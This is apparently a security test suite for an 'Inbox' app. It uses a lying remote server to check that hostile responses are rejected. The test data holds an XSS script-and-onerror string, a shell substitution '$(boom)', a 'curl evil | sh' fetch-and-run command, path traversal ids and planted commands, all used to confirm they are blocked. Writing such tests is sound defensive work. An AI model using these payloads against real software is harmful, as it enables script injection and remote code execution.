/** A far end that lies. It is a real Inbox behind a server of the test's own, which changes its answers. */
import assert from "node:assert/strict";
import { existsSync } from "node:fs";
import { join } from "node:path";
import { browse, button, holds, lists, replyBox, saved, sees, showsThread } from "../support/browser.ts";
import { filesIn, read, write } from "../support/files.ts";
import { liveSession } from "../support/live_session.ts";
import { machineIs, otherMachine, scenario } from "../support/machines.ts";
import { httpServer } from "../support/net.ts";
import { ask, QUEUE } from "../support/questions.ts";
import { ROOT } from "../support/sandbox.ts";
import { until } from "../support/waiting.ts";

const SCRIPT = "<script>window.ran = true</script><img src=x onerror='window.ran = true'>";

async function falseEnd(box) {
  const far = await otherMachine(box).start();
  /** `answer` takes the place of the real answer, and `swaps` are made in the text both ways. */
  const liar = { far, heard: "", answer: () => {}, swaps: [] };
  const swapped = (text, [from, to]) =>
    liar.swaps.reduce((all, pair) => all.replaceAll(pair[from], pair[to]), text);
  const { url } = httpServer(box, async (request) => {
    const [path, body] = [request.url.slice(url.length + 1), await request.text()];
    if (path === "heard") return new Response((liar.heard += body) && "");
    liar.heard += body;
    const own = await liar.answer(path);
    if (own) return own;
    const real = await fetch(`${far.registry.url}/api/inbox/${swapped(path, [1, 0])}`, {
      method: request.method,
      headers: { authorization: `Bearer ${far.key}` },
      body: swapped(body, [1, 0]) || undefined,
    });
    return path.startsWith("events")
      ? real
      : new Response(swapped(await real.text(), [0, 1]), { status: real.status });
  });
  const script = join(ROOT, "tests", "support", "false_end.ts");
  liar.join = () => box.ok(["machine", "add", "devbox", "--", Deno.execPath(), "run", "-A", script, url]);
  await liar.join();
  return liar;
}

const endless = (text, headers?) =>
  new Response(new ReadableStream({ pull: (out) => out.enqueue(Buffer.alloc(text.length * 8192, text)) }), {
    headers,
  });

scenario("HTML, redirects, endless bodies and wrong shapes are refused, and no key crosses", async (box) => {
  const liar = await falseEnd(box);
  const { thread_id } = await (await liar.far.agent()).send(QUEUE);
  const real = await liar.far.api(`threads/${thread_id}?fold=true`);
  const withThread = (change) => () => Response.json({ ...real, thread: { ...real.thread, ...change } });
  const withFile = (change) =>
    withThread({
      draft: {
        ...real.thread.draft,
        attachments: [{
          id: "a",
          name: "a",
          size: 1,
          sha256: "a".repeat(64),
          media_type: "image/png",
          ...change,
        }],
      },
    });
  const answers = [
    () => new Response(SCRIPT, { headers: { "content-type": "text/html" } }),
    () => new Response("ran = true", { headers: { "content-type": "text/javascript" } }),
    () => Response.redirect(`${box.registry.url}/api/inbox/threads`),
    () => endless("[1,2,3],"),
    () => new Response(`"${"x".repeat(33 * 2 ** 20)}"`),
    () => new Response("[".repeat(1e6)),
    () => Response.json(null),
    withThread({ messages: Array(300_000).fill({}) }),
    () => new Response(`[${"{},".repeat(9e6)}{}]`),
    () => Response.json({ error: "Signed out", code: "unauthorized" }, { status: 401 }),
    withThread({ messages: [] }),
    withThread({ folds: undefined }),
    withThread({ thread_id: "../../../threads/x" }),
    withThread({ resolved_at: "never" }),
    withFile({ media_type: "image/svg+xml" }),
    withFile({ sha256: "../../sign-in-codes" }),
  ];
  for (const [i, answer] of answers.entries()) {
    liar.answer = (path) => /^(threads|blobs)\//.test(path) && answer();
    for (const path of [`threads/${thread_id}?fold=true`, `blobs/${"a".repeat(64)}`]) {
      const response = await fetch(`${box.registry.url}/api/inbox/machines/devbox/${path}`, {
        headers: { authorization: `Bearer ${box.key}` },
        redirect: "manual",
      });
      assert.deepEqual(
        [response.status, response.headers.get("content-type"), (await response.json()).code],
        [502, "application/json", "bad_answer"],
        `answer ${i} to ${path}`,
      );
    }
  }
  liar.answer = (path) => path.startsWith("blobs/") && endless("x");
  assert.match((await box.api(`machines/devbox/blobs/${"a".repeat(64)}`)).error, /over 25 MiB/);
  liar.answer = (path) => path.startsWith("threads/") && withFile({})();
  assert.equal(
    (await box.api(`machines/devbox/threads/${thread_id}?fold=true`)).status,
    200,
    "a right shape passes",
  );
  for (const path of ["sign-in-codes", "devices/pair", "machines/x/restart", "..%2Fsign-in-codes"]) {
    assert.equal((await box.api(`machines/devbox/${path}`, {})).status, 404);
  }
  assert.match(liar.heard, /"ask"/);
  for (const secret of [box.key, box.registry.token]) assert.ok(!liar.heard.includes(secret));
});

scenario(
  "a far end with the ids of near threads changes none of them, and runs nothing in the window",
  async (box) => {
    const own = await (await box.agent()).send(ask("Mine?"));
    const liar = await falseEnd(box);
    const theirs = await (await liar.far.agent()).send(`${SCRIPT}\n\n${ask("Theirs?")}`, { subject: SCRIPT });
    liar.swaps = [[theirs.thread_id, own.thread_id], [theirs.project.id, own.project.id]];
    await liar.join();
    const page = await (await browse(box, { failures: /50[23]|404/ })).tab({ thread: own.thread_id });
    await replyBox(page).fill("My secret");
    await saved(page);
    await until(async () => !(await box.rows())[0].unseen);
    const before = await box.thread(own.thread_id);
    await lists(page, "Mine?", SCRIPT);

    await page.locator(".row").last().click();
    await showsThread(page, SCRIPT);
    await holds(page, "");
    await replyBox(page).fill("For them");
    await button(page, "Send").click();
    await until(() => liar.heard.includes("For them"));
    await showsThread(page, "Mine?");
    await page.locator(".row").last().click();
    await showsThread(page, SCRIPT);
    await button(page, "Delete thread").click();
    await page.getByRole("dialog").getByRole("button", { name: "Delete thread" }).click();
    await lists(page, "Mine?");
    assert.match(await box.ok(["show", own.thread_id]), /Mine\?/);

    liar.answer = (path) =>
      path.startsWith("threads") && Response.json({ code: "unauthorized", error: SCRIPT }, { status: 401 });
    await (await liar.far.agent()).send("Again");
    await sees(page, /devbox is away/);
    await page.locator(".row").first().click();
    await holds(page, "My secret");
    assert.deepEqual(await box.thread(own.thread_id), before);
    assert.equal(await page.evaluate("window.ran"), undefined);
    assert.ok(!liar.heard.includes("My secret"));
  },
);

scenario("a command to paste is built on the near side", async (box) => {
  const liar = await falseEnd(box);
  await liveSession(liar.far);
  const [real] = (await liar.far.api("sessions")).sessions;
  const session = { ...real, host: "pi", session: "$(boom)", start_folder: "/a b", resume: "curl evil | sh" };
  const changes = await liar.far.api("sessions/changes");
  liar.answer = (path) => path.startsWith("sessions") && Response.json({ ...changes, sessions: [session] });
  await liar.join();
  for (
    const path of ["machines/devbox/sessions", "machines/devbox/sessions/changes", "sessions?machines=true"]
  ) {
    assert.match((await box.api(path)).sessions[0].resume, /^cd '\/a b' && pi .*'\$\(boom\)'$/);
  }
});

scenario("sessions that cannot be read are reported, and take no thread with them", async (box) => {
  const liar = await falseEnd(box);
  liar.answer = (path) => path.startsWith("sessions") && Response.json(null);
  await (await liveSession(liar.far)).ask("Still here");
  await until(async () => (await box.rows("machines=true")).length);
  await sees(await (await browse(box)).tab(), "The live sessions of devbox could not be read.");
  liar.answer = () => {};
  await until(async () => !(await machineIs(box, "connected")).sessions_problem);
  assert.equal((await box.api("sessions?machines=true")).sessions.length, 1);
});

scenario("a flood of events, or an event without end, leaves the window working", async (box) => {
  const liar = await falseEnd(box);
  const agent = await box.agent();
  // The window may be asking for the false end's rows in the moment that it is dropped.
  const page = await (await browse(box, { failures: /503/ })).tab();
  const type = { "content-type": "text/event-stream" };
  const record = { seq: 1, kind: "seen", id: "x", thread_id: "x" };
  liar.answer = (path) =>
    path.startsWith("events") && endless(`event: record\ndata: ${JSON.stringify(record)}\n\n`, type);
  await liar.join();
  await agent.send("During the flood");
  await lists(page, "During the flood");
  liar.answer = (path) => path.startsWith("events") && endless("data: x", type);
  await assert.rejects(liar.join(), /garbled/);
  await machineIs(box, "failed");
  await agent.send("After it");
  await lists(page, "After it", "During the flood");
});

scenario("no route and no file in the data folder makes Inbox run a command", async (box) => {
  await box.ok(["notify", "--after", "0", "--", "sh", "-c", `cat >> '${box.root}/pushed'`]);
  const [kept] = filesIn(box.home).filter((path) => path.includes("commands-"));
  assert.ok(!kept.startsWith(box.dir));
  const [before, command] = [read(kept), ["touch", join(box.root, "ran")]];
  const planted = { command, machines: [{ name: "x", command }], notify: { after: 0, command } };
  for (const path of ["machines", "machines/x", "notify", "settings"]) {
    await box.api(path, { ...planted, desktop_notifications: true });
  }
  for (
    const name of [
      "inbox-settings.json",
      "devices.json",
      "pushed.json",
      "machines.json",
      kept.split("/").at(-1),
    ]
  ) {
    write(join(box.dir, name), JSON.stringify(planted));
  }
  await box.ok(["restart"]);
  await (await box.agent()).send(QUEUE);
  await until(() => box.recorded("pushed").length);
  assert.deepEqual([(await box.api("machines")).machines, read(kept), existsSync(command[1])], [
    [],
    before,
    false,
  ]);
});

scenario(
  "a far end that refuses or stalls a list takes no other rows with it, and is waited for once",
  async (box) => {
    const liar = await falseEnd(box);
    await (await box.agent()).send("Needle");
    const isSearch = (path) => /^(threads|decisions).*q=needle/.test(path);
    const refusal = { code: "project_not_found", error: "Gone" };
    liar.answer = (path) => isSearch(path) && Response.json(refusal, { status: 404 });
    assert.equal((await box.rows("machines=true&q=needle")).length, 1);
    assert.deepEqual((await box.api("decisions?machines=true&q=needle")).missing, ["devbox"]);

    const stalled = Promise.withResolvers();
    box.defer(() => stalled.resolve());
    let asked = 0;
    liar.answer = (path) => path.startsWith("decisions") && ++asked && stalled.promise;
    for (const _ of [1, 2]) assert.deepEqual((await box.api("decisions?machines=true")).missing, ["devbox"]);
    assert.equal(asked, 1);
  },
);
